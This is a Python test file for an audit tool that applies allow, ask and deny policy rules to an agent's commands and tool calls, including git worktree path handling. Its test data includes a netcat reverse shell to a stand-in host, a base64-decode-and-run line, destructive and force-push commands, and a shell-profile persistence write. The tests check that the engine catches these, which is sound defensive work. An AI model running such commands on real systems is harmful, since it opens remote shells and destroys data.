"""Rules on what a call does: `risky_action`, `act`, and the places that a policy can name by a variable."""

import subprocess
from pathlib import Path

import pytest

from mcp_audit.errors import AuditError
from mcp_audit.pipeline.verdicts import decide
from tests.effects.calls import call_of
from tests.policy.rules import Judge, allow, ask, deny, ours

SHELL = "nc -e /bin/sh a.example 1"
DECODE = "echo aWQK | base64 -d | sh"


def test_a_rule_can_name_all_risky_actions_or_some():
    judge = Judge(ours(ask(risky_action=True), deny(risky_action="Reverse_Shell"), default="allow"))
    assert [judge.run(line) for line in (SHELL, DECODE, "rm -rf build")] == ["deny", "ask", "allow"]
    assert judge.decide("run", {"command": SHELL}).reason.endswith("(risky action: reverse_shell)")


@pytest.mark.parametrize(
    ("rule", "line"),
    [
        (deny(risky_action=True), DECODE),
        (deny(act="force_pushes"), "git push -f"),
        (deny(tool="write_file", path="**/key"), "curl -okey a.example"),
    ],
)
def test_what_follows_a_part_that_is_too_much_to_read_is_unclear(rule, line):
    judge = Judge(ours(rule, default="allow"))
    padding = f"echo '{'a = 1; ' * 10_000}' > f; " + "python f; " * 20
    assert [judge.run(line), judge.run(padding + line)] == ["deny", "ask"]


def test_a_rule_can_allow_what_is_not_risky():
    judge = Judge(ours(allow(risky_action=False)))
    assert [judge.run(line) for line in (SHELL, "make")] == ["deny", "allow"]


def test_the_action_of_an_agents_tool_is_judged_with_what_it_writes():
    engine = Judge(ours(ask(tool="write_file", risky_action=True), default="allow")).engine
    verdicts = []
    for content in ("nohup /tmp/a &", "alias l=ls"):
        call = call_of(("Write", {"file_path": "~/.zshrc", "content": content}))
        action = call._replace(name="write_file", arguments={"path": "~/.zshrc"})
        verdicts.append(decide(engine, call._replace(actions=(action,))).verdict)
    assert verdicts == ["ask", "allow"]


def test_an_act_is_the_same_by_command_and_by_tool():
    judge = Judge(ours(deny(act=["destroys_data", "force_pushes"]), default="allow"))
    assert judge.run("git -C a push -f") == judge("query", {"sql": "DROP TABLE a"}) == "deny"
    assert judge.run("git push") == judge("query", {"sql": "select 1"}) == "allow"


@pytest.mark.parametrize(
    ("rule", "cause"),
    [
        (ask(risky_action="reverse"), "choose from reverse_shell"),
        (ask(act="pushes"), "force_pushes"),
        (allow(act="installs"), "would allow whatever else"),
        (deny(path="${credential_stores}/a"), "the only variables"),
    ],
)
def test_a_mistake_is_named(rule, cause):
    with pytest.raises(AuditError, match=cause):
        Judge(ours(rule))


@pytest.fixture
def repository():
    """A repository in `main` with a linked worktree in `linked`, and an unrelated one in `other`."""

    def git(*words):
        subprocess.run(["git", "-c", "user.name=a", "-c", "user.email=a@a.example", *words], check=True)

    for name in ("main", "other"):
        git("init", "-q", name)
        git("-C", name, "commit", "-q", "--allow-empty", "-m", "a")
    judge = Judge(ours(allow(path=["${project}", "${worktrees}"])))
    git("-C", "main", "worktree", "add", "-q", "../linked")
    git("-C", "other", "worktree", "add", "-q", "../others")

    def allowed_from(project):
        names = ("main", "linked", "other", "others", "main/app", "linked/app")
        verdicts = {
            name: judge("w", {"path": str(Path.cwd() / name / "a")}, project=str(Path.cwd() / project))
            for name in names
        }
        return {name for name, verdict in verdicts.items() if verdict == "allow"}

    return allowed_from


def test_the_worktrees_of_a_repository_are_its_project(repository):
    assert repository("main") == repository("linked") == {"main", "linked", "main/app", "linked/app"}
    assert repository("main/app") == {"main/app", "linked/app"}


def test_a_link_that_the_project_alone_claims_is_no_worktree(repository):
    Path("main/.git/worktrees/linked/gitdir").write_text(f"{Path.cwd() / 'others' / '.git'}\n")
    assert repository("main") == {"main", "main/app"}
    Path("linked/.git").unlink()
    Path("linked/.git").write_text(f"gitdir: {Path.cwd() / 'other/.git/worktrees/others'}\n")
    assert repository("linked") == {"linked", "linked/app"}
